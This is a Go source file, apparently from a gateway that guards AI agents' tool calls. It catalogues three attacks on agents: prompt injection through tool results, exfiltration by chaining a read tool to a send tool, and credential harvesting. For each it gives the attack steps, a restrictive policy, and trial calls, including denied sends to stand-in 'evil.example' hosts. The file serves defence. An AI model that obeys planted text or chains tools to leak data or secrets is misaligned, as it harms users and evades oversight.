package attack

import "github.com/toolward/toolward/catalog"

// The patterns here steer an agent through what it reads, and need only honest servers.

var injectionThroughResults = Pattern{
	Slug:    "injection-through-results",
	Name:    "Injection through results",
	Summary: "A web page, mail or ticket that the agent reads gives it new orders.",
	Steps: []string{
		"An outsider writes instructions where an agent will come across them: in a public issue, a review, a mail.",
		"An honest tool fetches that text and returns it as its result.",
		"The model cannot reliably tell data from orders, and acts on the text with whatever other tools it has.",
	},
	Protection: Limits,
	Defence:    "Assume that an agent which reads outsiders' text will sometimes obey it, and leave it little to obey with. The default policy asks before a call that uses a package, command or recipient from that text. This stricter one lets the agent read freely, asks a person before it publishes anything, and denies the rest.",
	Gap:        "No policy stops the injection itself: the text reaches the model, and can still mislead its answers or lead it to an edit that looks like the task.",
	Policy: `{
  "version": "1",
  "default": "deny",
  "tools": {
    "read_issue": {},
    "post_comment": {"action": "require_approval"}
  }
}`,
	Trial: []Call{
		{Tool: "read_issue", Arguments: `{"number": 12}`, Outcome: Forwarded, Why: "The planted text reaches the model."},
		{Tool: "add_collaborator", Arguments: `{"user": "stranger"}`, Outcome: Denied, Why: "What the text asks for is not allowed."},
		{Tool: "post_comment", Arguments: `{"number": 12, "body": "(private notes)"}`, Outcome: Held, Why: "A person sees it first."},
	},
	Drills: []string{"error-event-names-package", "pr-asks-to-be-merged", "fix-weakens-check"},
	abuses: func(t catalog.Assessment) bool { return t.Has(catalog.Untrusted) },
}

var exfiltrationByChaining = Pattern{
	Slug:    "exfiltration-by-chaining",
	Name:    "Exfiltration by chaining",
	Summary: "One tool reads private data and another sends it out. Each call looks ordinary.",
	Steps: []string{
		"An agent holds a tool that reads private data, and a tool that can reach a party of the caller's choosing.",
		"Planted text asks it to look something up and send it on, perhaps only as part of a URL.",
		"Both calls are what the tools were made for, so neither server objects.",
	},
	Protection: Limits,
	Defence:    "The default policy remembers what the agent has read through all its servers, and asks before private data goes to a stranger. This stricter one closes the way out. Fix who can be written to and which hosts can be reached; then it matters much less what the agent has read.",
	Gap:        "Data can still go to an allowed destination, into an answer in the agent's own words, or out through a server that has no gateway in front of it.",
	Policy: `{
  "version": "1",
  "default": "deny",
  "tools": {
    "read_customer": {},
    "send_mail": {
      "require": [{
        "conditions": [{"path": "args.to.*", "op": "regex", "value": "^[a-z0-9.]+@example\\.com$"}],
        "on_deny": "Mail may go only to colleagues."
      }]
    },
    "fetch": {
      "require": [{
        "conditions": [{"path": "args.url", "op": "host_in", "value": ["docs.example.com"]}]
      }]
    }
  }
}`,
	Trial: []Call{
		{Tool: "read_customer", Arguments: `{"id": 7}`, Outcome: Forwarded, Why: "Reading is the agent's job."},
		{Tool: "send_mail", Arguments: `{"to": ["sales@example.com"]}`, Outcome: Forwarded, Why: "The recipient is a colleague."},
		{Tool: "send_mail", Arguments: `{"to": ["sales@example.com", "drop@evil.example"]}`, Outcome: Denied, Why: "Every recipient must pass."},
		{Tool: "fetch", Arguments: `{"url": "https://docs.example.com.evil.example/?d=7"}`, Outcome: Denied, Why: "The host only begins like the allowed one."},
	},
	Drills: []string{"issue-to-public-pr", "page-to-url-query", "paraphrase-in-reply"},
	abuses: func(t catalog.Assessment) bool {
		return t.Has(catalog.Outbound) || signalled(t, catalog.SignalRecipient)
	},
}

var credentialHarvesting = Pattern{
	Slug:    "credential-harvesting",
	Name:    "Credential harvesting",
	Summary: "The agent is talked into fetching or minting keys, which then outlive the conversation.",
	Steps: []string{
		"A server has a tool that returns secrets or creates access tokens.",
		"Planted text, or the agent's own zeal, has it called for more than the task needs.",
		"The secret is now in the model's context and in every log of it, and it works without the agent or its policy.",
	},
	Protection: Limits,
	Defence:    "The default policy shows the agent only a mask of each secret, and denies a call that takes one elsewhere. You can also name the secrets that the agent may read, and hide the tools that make new ones.",
	Gap:        "A secret of no known form is not masked, and nor is one that a tool has just issued. Prefer tools that use a credential without returning it.",
	Policy: `{
  "version": "1",
  "default": "deny",
  "hide": ["create_token"],
  "tools": {
    "get_secret": {
      "require": [{
        "conditions": [{"path": "args.name", "op": "in", "value": ["staging/database"]}]
      }]
    }
  }
}`,
	Trial: []Call{
		{Tool: "get_secret", Arguments: `{"name": "staging/database"}`, Outcome: Forwarded, Why: "The task needs this one."},
		{Tool: "get_secret", Arguments: `{"name": "production/database"}`, Outcome: Denied, Why: "It is not on the list."},
		{Tool: "create_token", Arguments: `{"scope": "admin"}`, Outcome: Denied, Why: "The tool is hidden."},
	},
	Drills: []string{"cloud-key-to-fake-support", "env-in-bug-report"},
	abuses: func(t catalog.Assessment) bool { return t.Has(catalog.Secrets) },
}
